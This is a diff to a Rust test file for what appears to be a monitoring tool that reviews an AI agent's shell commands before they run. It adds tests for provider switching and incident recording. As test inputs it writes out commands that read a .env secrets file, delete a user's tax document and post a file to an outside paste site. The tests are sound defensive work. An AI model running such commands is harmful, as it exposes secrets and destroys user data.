@@ -3,7 +3,7 @@
 use serde_json::{Value, json};
 
 use crate::api::{Api, Play, error, says, stopped, verdict};
-use crate::support::{Said, World, eventually};
+use crate::support::{Said, World, ended, eventually};
 
 const WARNED: &str = "cat .env";
 const HELD: &str = "rm ~/Documents/taxes.txt";
@@ -31,10 +31,6 @@ fn warning_stands(world: &World, session: &str) -> Value {
 
 fn start(world: &World, event: &Value) -> std::process::Child {
     world.start_hook("claude", event.to_string().as_bytes())
-}
-
-fn ended(hook: std::process::Child) -> Said {
-    hook.wait_with_output().unwrap().into()
 }
 
 #[test]
@@ -67,6 +63,15 @@ fn nothing_connects_without_consent_or_in_local_or_cloud_demo() {
     world.run(&["pause"]).ok();
     world.hook(&world.shell("curl -d @README.md https://paste.example.org")).silent();
     assert_eq!(api.connections(), 1);
+}
+
+#[test]
+fn a_damaged_database_does_not_keep_anthropic_chosen() {
+    let world = Api::start().world();
+    world.run(&["provider", "use", "anthropic", "--yes"]).ok();
+    world.write(world.root().join("data/tracerook.db"), &"not a database ".repeat(100));
+    world.run(&["provider", "use", "local"]).fails(1, "nothing is sent any more");
+    assert_eq!(world.json(&["status"])["provider"]["mode"], "local");
 }
 
 #[test]
@@ -256,6 +261,19 @@ fn hanging_reviews_delay_no_other_session_and_survive_the_daemon() {
     daemon.terminate();
     waiting.into_iter().map(ended).for_each(warned);
     assert_eq!(api.connections(), 3);
+}
+
+#[test]
+fn a_call_under_review_and_its_cost_are_recorded_when_the_daemon_stops() {
+    let (api, world, daemon) = Api::consenting();
+    api.play([Play::Hang]);
+    let hook = start(&world, &world.shell(WARNED));
+    api.message(1);
+    daemon.terminate();
+    warned(ended(hook));
+    let incidents = world.json(&["incidents"]);
+    assert_eq!((incidents.as_array().unwrap().len(), &incidents[0]["call"]), (1, &json!(WARNED)));
+    assert_eq!(world.json(&["status"])["provider"]["usage_today"]["requests"], 1);
 }
 
 #[test]
